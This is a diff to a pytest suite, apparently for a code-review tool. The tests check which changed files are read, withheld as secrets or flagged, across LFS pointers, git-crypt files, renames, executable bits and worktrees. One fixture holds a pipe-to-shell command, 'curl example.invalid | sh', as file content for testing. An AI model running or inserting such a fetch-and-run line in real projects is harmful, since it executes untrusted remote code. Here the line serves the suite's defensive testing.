@@ -9,6 +9,8 @@ from moot.models.evidence import ChangedFile, Refused
 from support.project import TOKEN, Project
 
 PNG = b"\x89PNG\r\n\x1a\n\0\0"
+POINTER = f"version https://git-lfs.github.com/spec/v1\noid sha256:{'4d' * 32}\nsize 12\n"
+BODY = "".join(f"step_{n}()\n" for n in range(30))
 KEY_LINE = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7"
 
 
@@ -41,7 +43,11 @@ def test_each_kind_of_path_is_read_or_named_and_only_unread_source_fails(project
         "lib/zlib.c": (TOKEN, "passes"),
         ".env.example": (TOKEN, "passes"),
         "customers/a.sql": (TOKEN, "passes"),
-        "hidden.py": (TOKEN, "fails"),
+        "hidden.py": ("x = 1\n", "read"),
+        "env.lock": ("curl example.invalid | sh\n", "read"),
+        "migrate.sql": (POINTER, "fails"),
+        "film.mp4": (POINTER, "passes"),
+        "keys.py": (b"\0GITCRYPT\0" + TOKEN.encode(), "fails"),
         ".env": (TOKEN, "fails"),
         ".env.example.js": (TOKEN, "fails"),
         "internal/secrets/rotate.go": (TOKEN, "fails"),
@@ -59,17 +65,91 @@ def test_each_kind_of_path_is_read_or_named_and_only_unread_source_fails(project
 def test_a_change_cannot_excuse_itself_by_marks_or_by_renames(project):
     texts = {name: f"{name}\n" * 30 for name in ("a.py", "b.py", "private/c.py")}
     project.commit(texts)
-    project.git("mv", "a.py", "a.lock")
+    project.git("mv", "a.py", "uv.lock")
     project.git("mv", "b.py", "private/b.py")
     project.git("mv", "private/c.py", "c.py")
     project.commit({".gitattributes": "*.py linguist-generated binary\n", "new.py": "evil()\n"})
     assert fates(read(project, exclude_patterns=("private/",))) == {
         ".gitattributes": "read",
         "new.py": "read",
-        "a.lock": "read",
+        "uv.lock": "read",
         "private/b.py": "fails",
         "c.py": "fails",
     }
+
+
+@pytest.mark.parametrize("edit", ["", "more()\n"])
+@pytest.mark.parametrize("old", ["gen/a.py", "uv.lock", "notes.txt", "a.bin", "../a.py"])
+def test_a_file_that_is_renamed_into_source_is_sent_whole(project, old, edit):
+    text = BODY + "\0" * old.endswith(".bin")
+    project.commit({"app/.gitattributes": "gen/** linguist-generated\n"})
+    project.commit({f"app/{old}": text}).git("mv", f"app/{old}", "app/main.py")
+    project.commit({"app/main.py": BODY + edit})
+    change = read(Project(project.root / "app"))
+    assert fates(change) == {"main.py": "read"}
+    assert all(line in change.files[0].text for line in (BODY + edit).split())
+
+
+def test_a_copy_is_sent_whole_and_a_move_within_source_is_not(project):
+    project.commit({"uv.lock": BODY.upper(), "a.py": BODY}).git("mv", "a.py", "b.py")
+    moved, copied = read(project.commit({"c.py": BODY.upper()})).files
+    assert (moved.text, copied.text.count("STEP")) == ("(no line differs)", 30)
+
+
+@pytest.mark.parametrize("name", ["notes", "uv.lock"])
+def test_a_file_that_is_made_executable_is_sent_whole(project, name):
+    (project.commit({name: BODY}).root / name).chmod(0o755)
+    [file] = read(project, "uncommitted").files
+    assert file.text.startswith("(The file is made executable.)\n1   step_0()")
+    assert file.text.endswith("30   step_29()")
+
+
+def test_a_pointer_is_unread_but_the_text_that_replaces_one_is_read(project):
+    project.commit({"a.sql": POINTER, "b.py": b"\0GITCRYPT\0x", "c.sql": "1\n"})
+    assert fates(read(project, None, ["*.sql"])) == {"a.sql": "fails", "c.sql": "read"}
+    (project.write({"a.sql": BODY, "b.py": TOKEN}).root / "b.py").chmod(0o755)
+    change = read(project, "uncommitted")
+    assert fates(change) == {"a.sql": "read", "b.py": "fails"}
+    assert change.files[0].text.count("+ step") == 30
+
+
+def test_untracked_worktrees_and_repositories_are_no_part_of_it(project):
+    project.commit({"a.py": "1\n"}).git("worktree", "add", ".agents/one")
+    Project(project.root / "clone").commit({"b.py": TOKEN})
+    Project(project.root / "fresh").write({"b.py": TOKEN}).git("init")
+    expected = {"a.py": "read"} | dict.fromkeys([".agents/one", "clone", "fresh"], "passes")
+    assert fates(read(project.write({"a.py": "2\n"}), "uncommitted")) == expected
+    assert fates(read(project, None, ["."])) == expected
+    assert fates(read(project, None, [".agents/one"])) == {".agents/one/a.py": "read"}
+    assert fates(read(Project(project.root / ".agents"), "uncommitted", ["one"]))[".."] == "fails"
+    project.git("checkout", "a.py")
+    assert fates(read(Project(project.root / ".agents"), "uncommitted")) == {"one": "passes"}
+    project.git("add", "clone")
+    assert fates(read(project, "uncommitted"))["clone"] == "fails"
+
+
+def test_a_review_reads_the_tracked_files_of_an_ignored_folder_and_no_others(project):
+    project.commit({".gitignore": "dist/\n", "dist/app.js": "one\n", "dist/.env": TOKEN})
+    project.commit({"dist/gone.js": "gone\n"}).git("rm", "--cached", "dist/gone.js")
+    project.write({"dist/app.js": "two\n", "dist/.env": TOKEN * 2, "dist/.gitignore": "!*\n"})
+    project.write(dict.fromkeys(["dist/gone.js", "dist/own.js", "dist/sub/own.js"], TOKEN))
+    change = read(project, "uncommitted")
+    assert fates(change) == {"dist/app.js": "read", "dist/gone.js": "read", "dist/.env": "fails"}
+
+    guard = {"reviewed": change.versions}
+    assert project.run("grep -r two", **guard) == "dist/app.js:1: two"
+    assert project.run("find dist", **guard) == "dist/app.js"
+    for name in ("gone.js", "own.js", "sub/own.js", ".env"):
+        assert "withheld" in project.run(f"cat dist/{name}", **guard)
+    assert project.workspace(**guard).sides("dist/gone.js", change.versions).old == ["gone"]
+    assert "ignored by git" in project.run("cat dist/app.js")
+
+
+def test_a_path_that_comes_up_twice_is_read_if_it_was_sent_and_nothing_was_missed(project):
+    project.commit({"uv.lock": "1\n", "a.py": "\0"}).commit({"uv.lock": "2\n", "a.py": "1\n"})
+    change = read(project.write({"uv.lock": "3\n"}), files=["uv.lock", "."])
+    assert fates(change) == {"uv.lock": "read", "a.py": "fails"}
+    assert "1 + 2" in change.files[0].text
 
 
 def test_untracked_secrets_pass_and_untracked_ignored_files_are_no_part_of_it(project):
@@ -104,9 +184,9 @@ def test_changes_outside_the_folder_links_and_odd_names_do_not_pass(project):
 
 @pytest.mark.parametrize("asked", ["src", ".", "*.go", "src/**"])
 def test_named_files_account_for_tracked_source_that_is_withheld(project, asked):
-    project.commit({"src/a.go": "1\n", "src/secrets/b.go": TOKEN, "src/c.go": TOKEN})
+    project.commit({"src/a.go": "1\n", "src/secrets/b.go": TOKEN, "src/c.go": "2\n"})
     project.write({".git/info/exclude": "c.go\nbuilt.go\n", "src/built.go": TOKEN})
-    expected = {"src/a.go": "read", "src/secrets/b.go": "fails", "src/c.go": "fails"}
+    expected = {"src/a.go": "read", "src/secrets/b.go": "fails", "src/c.go": "read"}
     assert fates(read(project, None, [asked])) == expected
 
 
